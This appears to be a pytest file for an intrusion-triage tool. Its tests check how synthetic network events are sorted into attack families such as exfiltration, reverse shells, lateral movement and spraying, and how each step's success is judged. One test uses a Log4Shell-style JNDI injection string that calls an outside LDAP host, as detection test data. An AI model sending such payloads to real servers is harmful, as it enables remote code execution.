"""The families of an intrusion, and whether each step worked. Protocol events are given."""

from pathlib import Path

import numpy as np
import polars as pl
import pytest

from tests.families.test_findings import guesses
from tests.families.test_roles import FAR, RESOLVER, beacon, download
from tests.wire import START, A, B, connection, lookup
from xtriage.detectors.detector import Detection, Match
from xtriage.families import REGISTERED
from xtriage.protocols.arp import ARP
from xtriage.protocols.http import HTTP
from xtriage.protocols.logins import LOGINS
from xtriage.protocols.mail import MAIL
from xtriage.protocols.payloads import PAYLOADS
from xtriage.protocols.smb import SMB

MAC = "02:00:00:00:00:66"
SERVICE = Match("remote service", "created and started a service", "T1569.002", "succeeded", users=["jdoe"])


def at(seconds):
    return (START + seconds) * 10**9


def smb(time, client, server):
    return connection(time, client, server, 45000 + int(time), 445)


@pytest.mark.parametrize(("status", "name", "outcome"), [(200, "logo.png", "succeeded"), (404, "a.exe", "failed")])
def test_a_download(findings, status, name, outcome):
    response = {
        "status": status,
        "content_type": "image/png",
        "response_type": "Windows program",
        "response_length": 412_000,
    }
    http = pl.DataFrame({"time": at(1), "flow": 2, "method": "GET", "uri": f"/{name}", **response})
    (found,) = findings(
        (None, lookup(0, A, RESOLVER, "files.example", 5000, FAR)),
        ("malware-download", connection(1, A, FAR, 40000, 80)),
        events={HTTP: http},
    )
    assert (found.summary, found.outcome) == (f"Malware download  {A} ← files.example:80", outcome)
    assert (found.affected, found.urls) == ([A], [f"http://files.example/{name}"])
    if status == 200:
        assert found.detail == "/logo.png: Windows program of 412 kB (served as image/png)"
        assert [(file.name, file.bytes) for file in found.files] == [("logo.png", 412_000)]


@pytest.mark.parametrize(("family", "action"), [("malware-download", "read"), ("lateral-movement", "write")])
def test_a_program_that_is_moved_over_smb_is_named(findings, family, action):
    files = {"path": ["a.exe", "notes.txt"], "file_type": ["Windows program", "text"]}
    events = {SMB: pl.DataFrame({"time": at(1), "flow": 1, "action": action, **files})}
    assert [file.name for file in findings((family, smb(1, A, FAR)), events=events)[0].files] == ["a.exe"]


def test_a_download_from_the_c2_server_stays_a_step(findings):
    found = findings(("c2", beacon(port=80)), ("malware-download", download(30, FAR)))
    assert sorted(each.family for each in found) == ["c2", "malware-download"]


@pytest.mark.parametrize(("name", "is_relay"), [("smtp.gmail.com", True), ("mail.drop.example", False)])
def test_a_mail_provider_is_a_relay(findings, name, is_relay):
    mail = pl.DataFrame([{"time": at(1), "flow": 2, "recipients": ["x@drop.example"], "subject": "Passwords"}])
    sent = connection(1, A, FAR, 40000, 587, [(bytes(1000), b"250")] * 20)
    (found,) = findings((None, lookup(0, A, RESOLVER, name, 5000, FAR)), ("exfiltration", sent), events={MAIL: mail})
    assert (found.relays, found.indicators) == (([FAR], []) if is_relay else ([], [name, FAR]))
    assert (found.detail, found.outcome_evidence) == ('1 mail to x@drop.example, "Passwords"', "20 kB left in all")


@pytest.mark.parametrize(("client", "server", "title"), [(A, FAR, "Reverse shell"), (FAR, A, "Shell")])
def test_a_shells_victim_is_the_host_that_runs_it(findings, client, server, title):
    (found,) = findings(("shell", connection(1, client, server, 40000, 4444)))
    assert (found.attackers, found.affected, found.indicators) == ([FAR], [A], [FAR])
    assert found.summary == f"{title}  {client} → {server}:4444"


@pytest.mark.parametrize(
    ("family", "from_client", "victim"), [("shell", True, A), ("shell", False, B), ("c2", False, B)]
)
def test_between_two_inside_hosts_the_one_that_prompts_is_the_victim(findings, family, from_client, victim):
    payloads = pl.DataFrame({"time": at(1), "flow": 1, "from_client": from_client, "content": "shell prompt"})
    assert findings((family, connection(1, A, B, 40000, 4444)), events={PAYLOADS: payloads})[0].affected == [victim]


def test_a_rule_can_say_who_runs_a_shell_between_two_inside_hosts(findings):
    match = Match("reverse shell", "a prompt", outcome="succeeded", attackers=[B], affected=[A])
    (found,) = findings((("shell", match), connection(1, A, B, 40000, 4444)))
    assert (found.summary, found.indicators, found.basis) == (f"Reverse shell  {A} → {B}:4444", [B], "rule")


def test_one_rule_on_many_victims_is_one_finding(scanned):
    victims = [f"10.0.1.{n}" for n in range(1, 4)]
    summary = scanned(*((("lateral-movement", SERVICE), smb(n, A, host)) for n, host in enumerate(victims)))
    (found,) = summary.findings
    assert (found.summary, found.affected) == (f"Lateral movement  {A} → 3 hosts, as jdoe (remote service)", victims)
    assert (found.severity, found.technique, found.outcome_evidence) == ("high", "T1569.002", SERVICE.evidence)
    assert scanned.verdicts.select("family", "basis", "score").unique().rows() == [("lateral-movement", "rule", 0)]
    assert summary.totals.attack == 3


def test_a_rule_explains_what_the_model_made_of_its_side_effects(findings):
    match = Match("Zerologon", "tried 300 times", outcome="succeeded")
    calls = [pair for n in range(10) for pair in connection(n, A, B, 41000 + n, 49670)]
    lookups = [pair for n in range(20) for pair in connection(n / 2 + 0.1, A, B, 42000 + n, 135)]
    assert [each.flows for each in findings((("credential-theft", match), calls), ("flood", lookups))] == [30]


def test_a_flow_in_two_findings_gets_the_graver(scanned):
    denied = Detection("rule", "credential-theft", np.array([0]), match=Match("DCSync", "was denied", outcome="failed"))
    summary = scanned((("lateral-movement", SERVICE), smb(1, A, B)), flowless=[denied])
    assert [each.family for each in summary.findings] == ["lateral-movement", "credential-theft"]
    assert scanned.verdicts.select("family", "finding", "also_in").rows() == [("lateral-movement", 1, [2])]


def test_a_finding_can_rest_on_events_alone(findings):
    arp = pl.DataFrame({"time": [at(5), at(9)], "operation": "reply", "address": B, "mac": MAC})
    match = Match("ARP spoofing", "two MACs fight", "T1557.002", attackers=[MAC], affected=[B], filter="arp")
    detection = Detection("rule", "poisoning", np.empty(0, int), events={ARP: np.arange(2)}, match=match)
    (found,) = findings((None, smb(1, A, B)), events={ARP: arp}, flowless=[detection])
    assert (found.flows, found.example_flow, found.filter, found.indicators) == (0, None, "arp", [MAC])
    assert (found.last - found.first).seconds == 4 and found.reasons[0].text == "two MACs fight"
    assert [event.text for event in found.events] == [f"operation=reply  address={B}  mac={MAC}"] * 2


@pytest.mark.parametrize(("last", "outcome", "users"), [("success", "succeeded", ["u29"]), ("failure", "failed", [])])
def test_a_spray_is_judged_by_its_logins(findings, last, outcome, users):
    rows = [{"time": at(10 + n), "flow": n + 2, "user": f"u{n}", "result": "failure"} for n in range(30)]
    rows[-1]["result"] = last
    # The attacking host's own user logs in before and during it.
    rows += [{"time": at(time), "flow": 1, "user": "owner", "result": "success"} for time in (1, 20)]
    own = connection(1, A, B, 40000, 22)
    (found,) = findings((None, own), ("brute-force", guesses()), events={LOGINS: pl.DataFrame(rows)})
    assert (found.outcome, found.users, found.technique) == (outcome, users, "T1110.003")


@pytest.mark.parametrize(
    ("called", "when", "outcome"),
    [("198.51.100.7", 2, "succeeded"), (FAR, 2, "succeeded"), ("198.51.100.8", 2, "failed"), (FAR, 200, "failed")],
)
def test_an_exploit_worked_if_the_server_calls_back(findings, called, when, outcome):
    http = pl.DataFrame({"time": at(1), "flow": 1, "uri": "/?q=${jndi:ldap%3A%2F%2F198.51.100.7/a}", "status": 404})
    callback = connection(when, B, called, 45000, 389)
    (found,) = findings(("web-attack", connection(1, FAR, B, 40000, 80)), (None, callback), events={HTTP: http})
    assert found.outcome == outcome and (called in found.indicators or outcome == "failed")


def test_a_hosts_requests_to_itself_are_no_callback(findings):
    assert findings(("web-attack", beacon("127.0.0.1", "127.0.0.1", "localhost")))[0].outcome == "unknown"


def test_an_exploit_worked_if_a_shell_follows(findings):
    shell = connection(60, B, "198.51.100.7", 45000, 4444)
    exploit, _ = findings(("web-attack", connection(1, FAR, B, 40000, 80)), ("shell", shell))
    assert (exploit.outcome, exploit.outcome_evidence) == ("succeeded", "a shell followed 59 s after it began (flow 2)")


@pytest.mark.parametrize("family", REGISTERED, ids=lambda family: family.name)
@pytest.mark.parametrize("ends", [(A, B), (A, FAR), (FAR, A)])
def test_no_family_lists_its_victim(findings, family, ends):
    for found in findings((family.name, beacon(*ends, host="x.example") + lookup(0, *ends, "a.b.example", 5000))):
        assert found.affected and not set(found.affected) & set(found.indicators)


@pytest.mark.parametrize("family", REGISTERED, ids=lambda family: family.name)
def test_the_manual_is_up_to_date(family):
    page = (Path(__file__).parents[2] / "docs/findings.md").read_text(encoding="utf-8")
    assert all(text in page for text in family.manual), "run scripts/describe_families.py"
